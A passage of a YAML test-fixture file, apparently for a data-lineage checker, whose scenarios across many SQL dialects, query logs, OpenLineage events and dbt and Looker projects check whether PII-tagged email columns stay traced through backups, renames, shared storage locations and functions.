    j.sql: |
      create or replace table dw.o as select id,email from shop.customers
  then:
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        "create table dw.o_bak as select id,email from dw.o",2026-12-02 10:00:00,etl,1,SUCCESS
      j.sql: |
        create or replace table dw.o as select id from shop.customers
a log of a backup is loaded after the edit that drops the column:
  dialect: snowflake
  rule: lost-lineage
  files:
    j.sql: |
      create or replace table dw.o as select id,email from shop.customers
  then:
    - j.sql: |
        create or replace table dw.o as select id from shop.customers
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        "create table dw.o_bak as select id,email from dw.o",2026-12-02 10:00:00,etl,1,SUCCESS
an event of a backup is loaded after the edit of a model:
  rule: lost-lineage
  files:
    a/dbt_project.yml: |
      name: a
      version: "1.0"
      config-version: 2
      profile: a
    a/profiles.yml: |
      a:
        target: prod
        outputs:
          prod: {type: postgres, host: db, user: u, password: x, port: 5432, dbname: prod, schema: dw}
    a/models/src.yml: |
      version: 2
      sources:
      - name: shop
        tables:
        - name: customers
    a/models/c.sql: |
      {{config(materialized='table')}} select id,email as addr from {{ source('shop','customers') }}
  then:
    - a/dbt_project.yml: |
        name: a
        version: "1.0"
        config-version: 2
        profile: a
      a/profiles.yml: |
        a:
          target: prod
          outputs:
            prod: {type: postgres, host: db, user: u, password: x, port: 5432, dbname: prod, schema: dw}
      a/models/src.yml: |
        version: 2
        sources:
        - name: shop
          tables:
          - name: customers
      a/models/c.sql: |
        {{config(materialized='table')}} select id from {{ source('shop','customers') }}
    - e.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2026-12-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "05bc4d1e-16cb-5ebd-89cd-b2700132aaa0"}, "job": {"namespace": "etl", "name": "b", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "prod.dw.c", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "fields": [{"name": "id", "type": "string"}, {"name": "addr", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "prod.dw.bak", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "fields": [{"name": "addr", "type": "string"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "fields": {"addr": {"inputFields": [{"namespace": "postgres://db:5432", "name": "prod.dw.c", "field": "addr", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
old rows are copied after the edit, and then their table is emptied:
  dialect: postgres
  rule: lost-lineage
  files:
    j.sql: |
      insert into dw.o(id,e) select id,email from shop.customers
  then:
    - j.sql: |
        insert into dw.o(id,e) select id,country from shop.customers
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        "create table dw.bak as select id,e from dw.o",2026-12-02 10:00:00,etl,1,SUCCESS
    - j.sql: |
        truncate dw.o; insert into dw.o(id,e) select id,country from shop.customers
a log renames a table with old rows, and a script makes it again:
  dialect: postgres
  rule: lost-lineage
  files:
    j.sql: |
      insert into dw.o(id,e) select id,email from shop.customers
  then:
    - j.sql: |
        insert into dw.o(id,e) select id,country from shop.customers
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        alter table dw.o rename to o_old,2026-12-02 10:00:00,etl,1,SUCCESS
    - j.sql: |
        drop table if exists dw.o; create table dw.o as select id,country e from shop.customers
an event copied a view that then loses the column:
  dialect: postgres
  rule: lost-lineage
  files:
    j.sql: |
      create view dw.stage as select id,email v from shop.customers
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "05bc4d1e-16cb-5ebd-89cd-b2700132aaa0"}, "job": {"namespace": "etl", "name": "b", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "dw.stage", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "fields": [{"name": "id", "type": "string"}, {"name": "v", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.o", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "fields": [{"name": "v", "type": "string"}]}, "columnLineage": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "fields": {"v": {"inputFields": [{"namespace": "postgres://db:5432", "name": "dw.stage", "field": "v", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}}}}]}
  then:
    - j.sql: |
        create view dw.stage as select id from shop.customers
one edit clones a table and replaces it without the column:
  dialect: snowflake
  rule: lost-lineage
  files:
    j.sql: |
      create or replace table dw.o as select id,email from shop.customers
  then:
    - j.sql: |
        create table dw.o_bak clone dw.o; create or replace table dw.o as select id from shop.customers
a log of a view's copy is loaded after the view loses the column:
  dialect: postgres
  rule: lost-lineage
  files:
    j.sql: |
      create view dw.o as select id,email addr from shop.customers
  then:
    - j.sql: |
        create view dw.o as select id from shop.customers
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create table dw.bak as select addr from dw.o,2026-12-02 10:00:00,etl,1,SUCCESS
an INSERT loses a column, and the table's other copy of it is tagged:
  dialect: postgres
  rule: lost-lineage
  files:
    j.sql: |
      insert into dw.h(id,e,contact) select id,email,email from shop.customers;
    t.csv: |
      asset,column,tag
      dw.h,contact,PII
  then:
    - j.sql: |
        insert into dw.h(id,contact) select id,email from shop.customers;
two rebuilt tables refill each other, and the source is then masked:
  dialect: snowflake
  rule: lost-lineage
  files:
    j.sql: |
      create or replace table dw.n as select id,e from dw.h union all select id,email from shop.customers;
    k.sql: |
      create or replace table dw.h as select * from dw.n;
  then:
    - j.sql: |
        create or replace table dw.n as select id,e from dw.h union all select id,'x' from shop.customers;
a model is refilled from its hook's copy, and the source is then masked:
  rule: lost-lineage
  files:
    proj/dbt_project.yml: |
      name: proj
      version: "1.0"
      config-version: 2
      profile: p
    proj/profiles.yml: |
      p:
        target: prod
        outputs:
          prod: {type: postgres, dbname: db, schema: dw}
    proj/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    proj/models/h.sql: |
      {{ config(materialized='table', post_hook='truncate dw.prev; insert into dw.prev(id,email) select id,email from {{ this }}') }} select id,email from dw.prev union all select id,email from {{ source('shop','customers') }}
  then:
    - proj/dbt_project.yml: |
        name: proj
        version: "1.0"
        config-version: 2
        profile: p
      proj/profiles.yml: |
        p:
          target: prod
          outputs:
            prod: {type: postgres, dbname: db, schema: dw}
      proj/models/src.yml: |
        version: 2
        sources:
        - name: shop
          schema: shop
          tables:
          - name: customers
      proj/models/h.sql: |
        {{ config(materialized='table', post_hook='truncate dw.prev; insert into dw.prev(id,email) select id,email from {{ this }}') }} select id,email from dw.prev union all select id,'x' from {{ source('shop','customers') }}
an event without columns copied a table that is then masked:
  dialect: snowflake
  rule: lost-lineage
  files:
    j.sql: |
      create or replace table stg.c as select id,email e from shop.customers;
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "f02fa809-3c93-525f-bda2-bdbe23af2103"}, "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "snowflake://a", "name": "stg.c", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "fields": [{"name": "id", "type": "varchar"}, {"name": "e", "type": "varchar"}]}}}], "outputs": [{"namespace": "snowflake://a", "name": "dw.snap", "facets": {"schema": {"_producer": "https://example.com/p", "_schemaURL": "https://example.com/s", "fields": [{"name": "id", "type": "varchar"}, {"name": "e", "type": "varchar"}]}}}]}
  then:
    - j.sql: |
        create or replace table stg.c as select id,'x' e from shop.customers;
an event without columns exported a table that then loses the column:
  dialect: snowflake
  rule: lost-lineage
  files:
    j.sql: |
      create or replace table stg.c as select id,email e from shop.customers;
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-12-01T10:00:00Z", "producer": "https://example.com/p", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "f02fa809-3c93-525f-bda2-bdbe23af2103"}, "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "snowflake://a", "name": "stg.c", "facets": {}}], "outputs": [{"namespace": "s3://lake", "name": "out/c", "facets": {}}]}
  then:
    - j.sql: |
        create or replace table stg.c as select id from shop.customers;
a path is read with a leading dot:
  dialect: duckdb
  rule: gap
  files:
    a.sql: |
      copy (select id,email from shop.customers) to 'out/c.parquet';
    b.sql: |
      create table dw.x as select * from read_parquet('./out/c.parquet');
    t.csv: |
      asset,column,tag
      file:///out/c.parquet,,PII
a path is read through its parent folder:
  dialect: duckdb
  rule: gap
  files:
    a.sql: |
      copy (select id,email from shop.customers) to '/data/out/c.parquet';
    b.sql: |
      create table dw.x as select * from read_parquet('/data/jobs/../out/c.parquet');
    t.csv: |
      asset,column,tag
      file:///data/out/c.parquet,,PII
a procedure that is made only if it is missing is edited:
  dialect: mysql
  rule: lost-lineage
  files:
    j.sql: |
      create table if not exists dw.o(c varchar(200));
      delimiter //
      create procedure if not exists dw.p() begin truncate table dw.o; insert into dw.o select email from shop.customers; end//
      delimiter ;
      call dw.p();
  then:
    - j.sql: |
        create table if not exists dw.o(c varchar(200));
        delimiter //
        create procedure if not exists dw.p() begin truncate table dw.o; insert into dw.o select country from shop.customers; end//
        delimiter ;
        call dw.p();
a source is renamed in its schema and its tags, and a logged copy stays:
  dialect: postgres
  rule: lost-source
  files:
    l.csv: |
      query_text,start_time,user_name,session_id,execution_status
      create table dw.o as select email from shop.customers,2026-12-01 10:00:00,etl,1,SUCCESS
  then:
    - base.sql: |
        create table shop.customers (id int, email_address varchar(200), country varchar(20));
      tags.csv: |
        asset,column,tag
        shop.customers,email_address,PII
a log that hides a table is loaded after the DROP:
  dialect: snowflake
  rule: gap
  files:
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      create table dw.o as select email from shop.customers,2026-12-01 10:00:00,etl,1,SUCCESS
  then:
    - l3.csv: |
        query_text,start_time,user_name,session_id,execution_status
        drop table dw.o,2026-12-03 10:00:00,etl,1,SUCCESS
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create temporary table dw.o (x int),2026-12-02 10:00:00,etl,1,SUCCESS
a task that is made only if it is missing is edited:
  dialect: snowflake
  rule: lost-lineage
  files:
    j.sql: |
      create task if not exists etl.t schedule='5 minute' as create or replace table dw.o as select email as e from shop.customers;
  then:
    - j.sql: |
        create task if not exists etl.t schedule='5 minute' as create or replace table dw.o as select country as e from shop.customers;
an import's SELECT gives a stored column a second name:
  dialect: databricks
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      s3://lake/x,email,PII
      dw.t,email,PII
    a.sql: |
      insert overwrite directory 's3://lake/x' using parquet select id, email from shop.customers; create table dw.t (id int, email string, login string); copy into dw.t from (select id, email, lower(email) as login from 's3://lake/x') fileformat = parquet;
a search path's second schema is loaded later:
  dialect: postgres
  rule: gap
  files:
    base.sql: |
      set search_path to dw, shop; create table t as select id,email from customers;
  then:
    - ddl.sql: |
        create schema dw; create schema shop; create table shop.customers(id int,email text);
a logged search path's second schema is loaded later:
  dialect: postgres
  rule: gap
  files:
    l.csv: |
      query_id,query_text,start_time,user_name,session_id,execution_status
      q1_0,"set search_path to stg, shop",2027-01-01 10:00:00,etl,1,SUCCESS
      q1_1,create table dw.t as select email from people,2027-01-01 10:01:00,etl,1,SUCCESS
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      shop.people,email,PII
  then:
    - a.sql: |
        create view shop.people as select id,email from shop.customers;
a write goes to a search path's second schema, which is loaded later:
  dialect: postgres
  rule: gap
  files:
    b.sql: |
      set search_path to stg, dw; insert into t(email) select email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      stg.t,email,PII
  then:
    - a.sql: |
        create table dw.t(email text);
Snowflake finds a bare name in PUBLIC:
  dialect: snowflake
  rule: gap
  files:
    b.sql: |
      use schema prod.stg; create table prod.dw.t as select email from people;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      prod.public.people,email,PII
  then:
    - a.sql: |
        create view prod.public.people as select id,email from shop.customers;
an import's SELECT takes a staged field twice:
  dialect: snowflake
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.st,email,PII
      dw.t,email,PII
    a.sql: |
      copy into @dw.st/x/ from (select id,email from shop.customers); create table dw.t(id int,email text,login text); copy into dw.t(id,email,login) from (select $1,$2,$2 from @dw.st/x/);
a sheet tells of a whole copy, and a log of a DELETE that matches its key:
  dialect: postgres
  rule: gap
  files:
    a.csv: |
      source_table,target_table,kind,description
      shop.customers,crm.backup,copy,Nightly full replica
    d.sql: |
      create table crm.backup(id int,email text,country text);
  then:
    - l.csv: |
        query_id,query_text,start_time,user_name,session_id,execution_status
        q2_0,delete from crm.backup b where not exists(select 1 from shop.customers c where c.id=b.id),2027-01-02 10:00:00,etl,1,SUCCESS
an export is masked, and another feed has appended its file to a table:
  dialect: postgres
  rule: lost-lineage
  files:
    j.sql: |
      copy (select id,email from shop.customers) to '/data/c.csv';
    l.sql: |
      copy dw.h from '/data/c.csv';
    d.sql: |
      create table dw.h (id int,e varchar(200));
  then:
    - j.sql: |
        copy (select id,null from shop.customers) to '/data/c.csv';
a sheet's appended flow without a target column is removed:
  dialect: postgres
  rule: lost-lineage
  files:
    e.csv: |
      source_asset,source_column,target_asset,target_column,load_type
      shop.customers,email,dw.h,,append
  then:
    - e.csv: |
        source_asset,source_column,target_asset,target_column,load_type
        shop.customers,id,dw.h,id,append
a source is renamed in the edit that masks its appended copy:
  dialect: postgres
  rule: lost-lineage
  files:
    j.sql: |
      insert into dw.h (id,e) select id,email from shop.customers;
  then:
    - base.sql: |
        create table shop.customers (id int,email_address text,country text);
      tags.csv: |
        asset,column,tag
        shop.customers,email_address,PII
      j.sql: |
        insert into dw.h (id,e) select id,null from shop.customers;
a task appended whole rows to an unknown table, and is then edited:
  dialect: snowflake
  rule: lost-lineage
  files:
    s.sql: |
      create stream stg.s on table shop.customers;
    t.sql: |
      create task dw.k schedule='5 minute' as insert into dw.h select object_construct(*) from stg.s;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      stg.s,email,PII
  then:
    - t.sql: |
        create task dw.k schedule='5 minute' as insert into dw.h select object_construct('id',id) from stg.s;
a loop goes through a package's cursor:
  dialect: oracle
  rule: blind-spot
  files:
    all.sql: |
      create table dw.o (id number, v varchar2(200));
      create or replace package dw.p as cursor c is select id, email from shop.customers; end;
      /
      begin for r in dw.p.c loop insert into dw.o values (r.id, r.email); end loop; end;
      /
a package's body loops over a cursor that another feed declares:
  dialect: oracle
  rule: blind-spot
  files:
    p.pks: |
      create or replace package dw.p as cursor c is select id, email from shop.customers; procedure run; end;
      /
    p.pkb: |
      create or replace package body dw.p as procedure run is begin for r in c loop insert into dw.o values (r.id, r.email); end loop; end; end;
      /
    ddl.sql: |
      create table dw.o (id number, v varchar2(200));
a Looker view extends one of an imported project:
  rule: blind-spot
  files:
    hub/manifest.lkml: |
      project_name: "hub"
    hub/c.view.lkml: |
      view: people { sql_table_name: shop.customers ;; dimension: id {} }
    hub/m.model.lkml: |
      connection: "wh"
      include: "*.view.lkml"
      explore: people {}
  then:
    - spoke/manifest.lkml: |
        project_name: "spoke"
        local_dependency: { project: "hub" }
      spoke/m.model.lkml: |
        connection: "wh"
        include: "//hub/c.view.lkml"
        view: mine { extends: [people] dimension: contact { sql: ${TABLE}.email ;; } }
        explore: mine {}
a Looker table persists an imported project's explore:
  rule: blind-spot
  files:
    hub/manifest.lkml: |
      project_name: "hub"
    hub/c.view.lkml: |
      view: people { sql_table_name: shop.customers ;; dimension: id {} dimension: email { tags: ["PII"] } }
    hub/m.model.lkml: |
      connection: "wh"
      include: "*.view.lkml"
      explore: people {}
    hub/e.explore.lkml: |
      include: "c.view.lkml"
      explore: ppl { from: people }
  then:
    - spoke/manifest.lkml: |
        project_name: "spoke"
        local_dependency: { project: "hub" }
      spoke/m.model.lkml: |
        connection: "wh"
        include: "//hub/e.explore.lkml"
        view: pdt { derived_table: { explore_source: ppl { column: v { field: ppl.email } } persist_for: "24 hours" } dimension: v {} }
        explore: pdt {}
a Looker project overrides an imported constant:
  rule: blind-spot
  files:
    hub/manifest.lkml: |
      project_name: "hub"
      constant: T { value: "demo.sample" export: override_optional }
    hub/c.view.lkml: |
      view: people { sql_table_name: @{T} ;; dimension: contact { sql: ${TABLE}.email ;; } }
    ddl.sql: |
      create table demo.sample (email text);
  then:
    - spoke/manifest.lkml: |
        project_name: "spoke"
        local_dependency: { project: "hub" override_constant: T { value: "shop.customers" } }
      spoke/m.model.lkml: |
        connection: "wh"
        include: "//hub/c.view.lkml"
        explore: people {}
a log's star is loaded after the edit that drops the column:
  dialect: snowflake
  rule: lost-lineage
  files:
    a.sql: |
      create or replace table dw.c as select id,email from shop.customers;
  then:
    - a.sql: |
        create or replace table dw.c as select id from shop.customers;
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create table bak.c as select * from dw.c,2026-12-02 10:00:00,etl,1,SUCCESS
a log that packs rows is loaded after the edit that drops the column:
  dialect: postgres
  rule: lost-lineage
  files:
    proj/dbt_project.yml: |
      name: proj
      version: '1.0'
      config-version: 2
      profile: p
    proj/profiles.yml: |
      p:
        target: prod
        outputs:
          prod: {type: postgres, host: db, user: u, password: x, port: 5432, dbname: wh, schema: dw}
    proj/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
      - name: stg
        schema: stg
        tables:
        - name: people
    proj/models/m.sql: |
      {{ config(materialized='table') }} select id,email from {{ source('shop','customers') }}
  then:
    - proj/dbt_project.yml: |
        name: proj
        version: '1.0'
        config-version: 2
        profile: p
      proj/profiles.yml: |
        p:
          target: prod
          outputs:
            prod: {type: postgres, host: db, user: u, password: x, port: 5432, dbname: wh, schema: dw}
      proj/models/src.yml: |
        version: 2
        sources:
        - name: shop
          schema: shop
          tables:
          - name: customers
        - name: stg
          schema: stg
          tables:
          - name: people
      proj/models/m.sql: |
        {{ config(materialized='table') }} select id from {{ source('shop','customers') }}
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        create table bak.c as select to_jsonb(m) as j from wh.dw.m m,2026-12-02 10:00:00,etl,1,SUCCESS
a logged TRUNCATE is loaded before its BEGIN and its ROLLBACK:
  dialect: postgres
  rule: gap
  files:
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "insert into dw.c(id,c) select id,email from shop.customers",2026-12-01 10:00:00,etl,1,SUCCESS
  then:
    - l3.csv: |
        query_text,start_time,user_name,session_id,execution_status
        truncate dw.c,2026-12-02 10:30:00,etl,1,SUCCESS
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        begin,2026-12-02 10:00:00,etl,1,SUCCESS
      l4.csv: |
        query_text,start_time,user_name,session_id,execution_status
        rollback,2026-12-02 11:00:00,etl,1,SUCCESS
a logged DROP is loaded before its session's USE DATABASE:
  dialect: snowflake
  rule: gap
  files:
    l1.csv: |
      query_text,start_time,user_name,session_id,execution_status
      "create table wh.dw.c as select id,email from shop.customers",2026-12-01 10:00:00,etl,1,SUCCESS
  then:
    - l3.csv: |
        query_text,start_time,user_name,session_id,execution_status
        drop table dw.c,2026-12-02 10:30:00,etl,1,SUCCESS
    - l2.csv: |
        query_text,start_time,user_name,session_id,execution_status
        use database dev,2026-12-02 10:00:00,etl,1,SUCCESS
a migration replaces a table once, and the job that appends to it is edited:
  dialect: snowflake
  rule: lost-lineage
  files:
    p/migrations/V1__t.sql: |
      create or replace table dw.t(id int,val text);
    p/jobs/daily.sql: |
      insert into dw.t(id,val) select id,email from shop.customers;
  then:
    - p/jobs/daily.sql: |
        insert into dw.t(id,val) select id,country from shop.customers;
the name of a table with old rows comes to fit a second table:
  dialect: snowflake
  rule: lost-lineage
  files:
    j.sql: |
      insert into dw.t(id,val) select id,email from shop.customers;
  then:
    - j.sql: |
        insert into prod.dw.t(id,val) select id,country from shop.customers;
    - dev.sql: |
        create or replace table dev.dw.t as select id,country val from shop.customers;
a log writes a table that a sheet calls deleted:
  dialect: postgres
  rule: lost-lineage
  files:
    as.csv: |
      asset,status,description
      dw.c,deleted,dropped 2026-03-01
  then:
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        "create table dw.c as select id,email from shop.customers",2999-01-03 10:00:00,etl,1,SUCCESS
        select email from dw.c,2999-01-03 10:01:00,etl,1,SUCCESS
a source's table is renamed in its DDL and its tags:
  dialect: postgres
  rule: lost-source
  files:
    l.csv: |
      query_text,start_time,user_name,session_id,execution_status
      create table dw.o as select email from shop.customers,2026-12-01 10:00:00,etl,1,SUCCESS
  then:
    - base.sql: |
        create table crm.people(id int,email text,country text)
      tags.csv: |
        asset,column,tag
        crm.people,email,PII
a migration backs up a view that is later masked:
  dialect: postgres
  rule: lost-lineage
  files:
    m/R__v.sql: |
      create or replace view dw.v as select id,email::text c from shop.customers;
    m/V2__b.sql: |
      create table dw.bak as select * from dw.v;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.v,c,PII
  then:
    - m/R__v.sql: |
        create or replace view dw.v as select id,country::text c from shop.customers;
      tags.csv: |
        asset,column,tag
        shop.customers,email,PII
another feed's CSV is imported under other names:
  dialect: postgres
  rule: unmatched-tag
  files:
    x.sql: |
      copy (select id,email,country from shop.customers) to '/data/c.csv' csv;
    i.sql: |
      create table dw.i (n int, a text, b text); copy dw.i from '/data/c.csv' csv;
    t.csv: |
      asset,column,tag
      dw.i,b,PII
      file:///data/c.csv,email,PII
another feed's unload is imported from its folder under other names:
  dialect: redshift
  rule: unmatched-tag
  files:
    x.sql: |
      unload ('select id,email,country from shop.customers') to 's3://b/x/part_' iam_role default csv;
    i.sql: |
      create table dw.i (n int, a text, b text); copy dw.i from 's3://b/x/' iam_role default csv;
    t.csv: |
      asset,column,tag
      dw.i,b,PII
      s3://b/x/part_,email,PII
      s3://b/x,email,PII
an overwritten table shares its location with another:
  dialect: hive
  rule: gap
  files:
    j.sql: |
      create external table dw.a (e string) location 's3://lake/a'; insert overwrite table dw.a select email from shop.customers;create external table sb.b (v string) location 's3://lake/a';
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,e,PII
another feed's table is at an overwritten table's location:
  dialect: hive
  rule: gap
  files:
    j.sql: |
      create external table dw.a (e string) location 's3://lake/a'; insert overwrite table dw.a select email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,e,PII
  then:
    - k.sql: |
        create external table sb.b (e string) location 's3://lake/a';
a log adds a partition at an overwritten table's location:
  dialect: hive
  rule: gap
  files:
    j.sql: |
      create external table dw.a (e string) location 's3://lake/a'; insert overwrite table dw.a select email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,e,PII
  then:
    - k.sql: |
        create external table sb.b (e string) partitioned by (d string) location 's3://lake/o';
    - l.csv: |
        query_text,start_time,user_name,session_id,execution_status
        alter table sb.b add partition (d='1') location 's3://lake/a',2027-01-02 10:00:00,etl,1,SUCCESS
a star reads the path of a table that another feed fills:
  dialect: databricks
  rule: gap
  files:
    d.sql: |
      create table dw.a (e string) using delta location 's3://lake/a';
    j.sql: |
      insert into dw.a select email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,e,PII
  then:
    - k.sql: |
        create table sb.b as select * from delta.`s3://lake/a`;
a source's path is cloned:
  dialect: databricks
  rule: gap
  files:
    base.sql: |
      create table shop.customers (id int,email string) using delta location 's3://lake/c';
  then:
    - k.sql: |
        create table sb.b deep clone delta.`s3://lake/c`;
a table is over the folder that holds another's:
  dialect: hive
  rule: gap
  files:
    j.sql: |
      create external table dw.a (e string) location 's3://lake/a/d=1'; insert overwrite table dw.a select email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,e,PII
  then:
    - k.sql: |
        create external table sb.b (e string) partitioned by (d string) location 's3://lake/a'; msck repair table sb.b;
a table's files are loaded by a path without a scheme:
  dialect: hive
  rule: gap
  files:
    j.sql: |
      create external table dw.a (e string) location 'hdfs:///data/a'; insert overwrite table dw.a select email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,e,PII
  then:
    - k.sql: |
        create table sb.b (e string); load data inpath '/data/a' into table sb.b;
a directory without a scheme is read on HDFS:
  dialect: hive
  rule: gap
  files:
    j.sql: |
      insert overwrite directory '/data/out' select email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      file:///data/out,,PII
  then:
    - k.sql: |
        create external table sb.b (email string) location 'hdfs://nn:8020/data/out';
a table is read by its folder in its schema's location:
  dialect: databricks
  rule: gap
  files:
    d.sql: |
      create schema dw location 's3://lake/wh';
    j.sql: |
      create table dw.a as select email e from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,e,PII
  then:
    - k.sql: |
        create table sb.b as select e from delta.`s3://lake/wh/a`;
an event reads an overwritten table's location:
  dialect: hive
  rule: gap
  files:
    j.sql: |
      create external table dw.a (e string) location 's3://lake/a'; insert overwrite table dw.a select email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,e,PII
  then:
    - e.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2027-01-02T10:00:00Z", "producer": "https://x/y", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "afda36dd-0be6-5fa6-9c88-7d25494415d2"}, "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "s3://lake", "name": "a", "facets": {}}], "outputs": [{"namespace": "postgres://db:5432", "name": "sb.b", "facets": {"schema": {"_producer": "https://x/y", "_schemaURL": "https://x/s", "fields": [{"name": "v", "type": "text"}]}}}]}
an export is read through a volume:
  dialect: databricks
  rule: gap
  files:
    j.sql: |
      insert overwrite directory 's3://lake/drop/c' using parquet select email from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      s3://lake/drop/c,,PII
    v.sql: |
      create external volume main.raw.drop location 's3://lake/drop';
  then:
    - k.sql: |
        create table sb.b as select * from parquet.`/Volumes/main/raw/drop/c`;
two Data Pump tables share a file:
  dialect: oracle
  rule: gap
  files:
    j.sql: |
      create table dw.a organization external (type oracle_datapump default directory dp location ('c.dmp')) as select email e from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,e,PII
  then:
    - k.sql: |
        create table sb.b (e varchar2(200)) organization external (type oracle_datapump default directory dp location ('c.dmp'));
an Iceberg table's external volume is read by its URL:
  dialect: snowflake
  rule: gap
  files:
    v.sql: |
      create external volume vol storage_locations=((name='a' storage_provider='S3' storage_base_url='s3://lake/ice/' storage_aws_role_arn='arn:aws:iam::1:role/r'));
    j.sql: |
      create iceberg table dw.a catalog='SNOWFLAKE' external_volume='vol' base_location='a' as select email e from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,e,PII
  then:
    - k.sql: |
        create table sb.b (e string); copy into sb.b from 's3://lake/ice/' file_format=(type=parquet) match_by_column_name=case_insensitive;
a model calls another feed's function of a row without brackets:
  dialect: postgres
  rule: blind-spot
  files:
    f.sql: |
      create function shop.display(c shop.customers) returns text language sql as $$ select c.email $$;
    proj/dbt_project.yml: |
      name: proj
      version: '1.0'
      config-version: 2
      profile: p
    proj/profiles.yml: |
      p:
        target: prod
        outputs:
          prod: {type: postgres, host: db, user: u, password: '', port: 5432, dbname: prod, schema: dw}
    proj/models/src.yml: |
      version: 2
      sources:
      - name: shop
        schema: shop
        tables:
        - name: customers
    proj/models/m.sql: |
      select c.id, c.display from {{ source('shop','customers') }} c
Oracle calls another feed's function without brackets:
  dialect: oracle
  rule: blind-spot
  files:
    f.sql: |
      create or replace function newest return varchar2 is v varchar2(200); begin select max(email) into v from shop.customers; return v; end;
      /
  then:
    - j.sql: |
        create table dw.t as select id, newest n from shop.customers;
a default calls another feed's function:
  dialect: postgres
  rule: blind-spot
  files:
    f.sql: |
      create function shop.cur() returns text language sql as $$ select email from shop.customers limit 1 $$;
  then:
    - j.sql: |
        create table dw.t (id int, who text default shop.cur()); insert into dw.t (id) values (1);
a derived table's star is loaded before its table's column:
  dialect: postgres
  rule: blind-spot
  files:
    lk/m.model.lkml: |
      connection: "w"
      include: "*.view.lkml"
      explore: p {}
    lk/p.view.lkml: |
      view: p { derived_table: { sql: select * from shop.customers ;; } dimension: email {} }
    base.sql: |
      create table shop.customers (id int);
  then:
    - base.sql: |
        create table shop.customers (id int, email text);
a foreign table is pointed at a source:
  dialect: postgres
  rule: gap
  files:
    d.sql: |
      create foreign table sb.b (email text) server s options (schema_name 'shop', table_name 'dummy');
  then:
    - m.sql: |
        alter foreign table sb.b options (set table_name 'customers');
a BigQuery Iceberg table's files are read by an external table:
  dialect: bigquery
  rule: gap
  files:
    j.sql: |
      create table dw.a with connection `us.c` options (file_format='PARQUET', table_format='ICEBERG', storage_uri='gs://lake/a') as select email e from shop.customers;
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.a,e,PII
  then:
    - k.sql: |
        create external table sb.b (e string) options (format='PARQUET', uris=['gs://lake/a/data/*.parquet']);
a log points a stage at an export:
  dialect: snowflake
  rule: gap
